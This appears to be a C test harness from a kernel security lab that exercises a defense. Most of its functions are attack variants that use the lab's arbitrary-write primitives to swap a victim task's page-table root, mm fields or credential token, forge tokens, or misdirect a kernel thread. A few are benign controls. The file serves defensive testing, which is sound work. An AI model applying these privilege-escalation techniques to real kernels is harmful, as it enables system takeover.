// SPDX-License-Identifier: MIT
/* The programs of the defense's cases. The build names one function as CHOSEN. */

#include <pthread.h>
#include <stdlib.h>
#include <sys/ioctl.h>
#include <sys/wait.h>
#include <unistd.h>

#include "lab.h"
#include "payload.h"

#define VICTIM lab.challenge.victim_task

static const char *argument;

static uint32_t our_root(void)
{
	return peek(root_pointer_of(lab.own_task));
}

/* Ways to make the victim run on our root table: one for each pointer on the way to it. */

void swap_root(void)
{
	poke(root_pointer_of(VICTIM), our_root());
}

void swap_mm(void)
{
	poke(VICTIM + lab.task_mm, peek(lab.own_task + lab.task_mm));
}

/* A task with no mm is taken for a kernel thread, and runs on whatever root is loaded. */
void clear_mm(void)
{
	poke(VICTIM + lab.task_mm, 0);
}

/* Linux then believes that the victim's root is loaded already. */
void lie_about_the_loaded_mm(void)
{
	poke(lab.own_task + lab.task_active_mm, peek(VICTIM + lab.task_mm));
}

void lend_our_token(void)
{
	poke(root_pointer_of(VICTIM), our_root());
	poke(VICTIM + lab.task_token, peek(lab.own_task + lab.task_token));
}

void forge_a_token(void)
{
	poke(lab.scratch, VICTIM);
	poke(lab.scratch + 4, our_root());
	poke(root_pointer_of(VICTIM), our_root());
	poke(VICTIM + lab.task_token, lab.scratch);
}

/* No attack, since these are no roots. They tell a check for equality from one for a range. */
void lower_the_root(void)
{
	poke(root_pointer_of(VICTIM), peek(root_pointer_of(VICTIM)) - PAGE_BYTES);
}

void raise_the_root(void)
{
	poke(root_pointer_of(VICTIM), peek(root_pointer_of(VICTIM)) + PAGE_BYTES);
}

/* Tokens are 16 bytes apart, and one that is not in use has no root, as a kernel thread's has. */
static void lend_rootless_token(void)
{
	uint32_t ours = peek(lab.own_task + lab.task_token);

	poke(VICTIM + lab.task_token, ours + 16 * (64 + lab.challenge.value % 64));
}

void lend_a_free_token(void)
{
	swap_root();
	lend_rootless_token();
}

void clear_mm_and_lend_a_free_token(void)
{
	clear_mm();
	lend_rootless_token();
}

/* Gives kthreadd an address space whose "root" is one of the kernel's leaf tables, and wakes it. */
void misdirect_a_kernel_thread(void)
{
	poke(lab.scratch + lab.mm_pgd, leaf_table_for(lab.kernel_root, lab.scratch));
	poke(peek(strtoul(argument, NULL, 0)) + lab.task_mm, lab.scratch);
	ioctl(lab_device, LAB_EXERCISE_BORROW, &(struct lab_word){ .address = (uintptr_t)&lab });
	exit(1);
}

/* Ordinary work, which ends the program by itself. */

static void *nap(void *unused)
{
	usleep(1000);
	return unused;
}

void threads_and_exec(void)
{
	pthread_t thread;

	exit(pthread_create(&thread, NULL, nap, NULL) || pthread_join(thread, NULL) ||
	     system("true"));
}

void lend_to_a_kernel_thread(void)
{
	struct lab_word word = { .address = (uintptr_t)&lab.own_task };

	exit(ioctl(lab_device, LAB_EXERCISE_BORROW, &word) || word.value != lab.own_task);
}

int main(int count, char **arguments)
{
	int status, uid;

	argument = arguments[count - 1];
	/* A descendant does the work, so that its root is never where the reference attack's is. */
	for (int generations = 1 + lab.challenge.value % 3; generations; generations--) {
		if (fork())
			return wait(&status) < 0 || status;
	}
	ioctl(lab_device, LAB_BRIEF, &lab);
	lay_landing_pad();
	/* An ancestor that is not yet in wait() would load its root before the victim woke. */
	nap(NULL);
	CHOSEN();
	return !wait_for_victim(&uid);
}
